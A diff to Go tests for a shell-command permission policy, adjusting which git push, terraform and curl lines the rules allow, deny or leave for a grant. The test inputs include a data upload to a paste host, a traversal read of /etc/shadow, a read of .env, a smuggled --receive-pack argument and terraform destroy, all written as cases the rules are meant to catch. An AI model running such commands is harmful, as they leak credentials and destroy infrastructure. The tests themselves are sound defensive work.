@@ -70,7 +70,7 @@ func TestAnAllowRuleMustCoverTheWholeLine(t *testing.T) {
 		make test -j 4 V=1
 		cd src && CI=1 timeout 60 /usr/bin/go test ./... 2>&1
 		bash -c 'make test; go test > out.log'
-		git -C src push origin main
+		git -C src push origin topic
 		tail /var/log/syslog
 		terraform apply plan.out`)
 	f.WantVerdict(rules, "", `
@@ -94,12 +94,13 @@ func TestAnAllowRuleMustCoverTheWholeLine(t *testing.T) {
 		ssh host make test
 		go test -exec marker
 		git push --force
+		git push origin main
 		git push --receive-pack=marker
 		tail /var/log/../../etc/shadow
 		tail /var/log/syslog .env
 		terraform apply`)
 	// What the rules leave is on offer, and a grant for that answers the line.
-	if a := f.Assess(f.Command("git push | tail"), rules); policy.Describe(a.Scopes) != "reading in the project" || !a.Coverable {
+	if a := f.Assess(f.Command("git push origin topic | tail"), rules); policy.Describe(a.Scopes) != "reading in the project" || !a.Coverable {
 		t.Errorf("the rest of the line: %+v", a)
 	}
 	if a := f.Assess(f.Command("terraform apply plan.out; terraform destroy"), rules); !strings.Contains(a.Risk, "destroys") || a.Headline != "terraform destroy" || a.Coverable {
@@ -167,7 +168,8 @@ func TestAFetchRuleMatchesHosts(t *testing.T) {
 		}
 	}
 	f.WantVerdict(rules, "deny", "curl -d x paste.example \n git clone https://paste.example/x \n wget 'https://paste.example/?a=b c'")
-	f.WantVerdict(rules, "", "curl https://docs.python.org")
+	f.WantVerdict(rules, "allow", "curl https://docs.python.org")
+	f.WantVerdict(rules, "", "curl -d x https://docs.python.org \n curl -o a.txt https://docs.python.org")
 }
 
 func TestAToolRuleMatchesArguments(t *testing.T) {
